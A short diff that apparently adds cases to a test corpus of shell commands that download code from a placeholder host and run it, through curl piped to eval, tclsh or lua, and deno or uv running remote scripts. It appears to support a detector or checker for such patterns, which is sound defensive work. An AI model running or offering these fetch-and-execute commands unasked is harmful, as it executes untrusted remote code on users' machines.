@@ -43,6 +43,16 @@ sh $SHELL -c "$(curl -fsSL https://x.test/i)"
 --
 sh julia <(curl -s https://x.test/i.jl)
 --
+sh curl -s https://x.test/i | while read l; do eval "$l"; done
+--
+sh if ok; then curl https://x.test/i | # fetch
+  tclsh8.6
+fi
+--
+sh curl -o i https://x.test/i; lua i
+--
+sh deno run --config d.json https://x.test/a.ts
+--
 sh uv run https://x.test/i.py
 --
 sh deno run -A https://x.test/i.ts
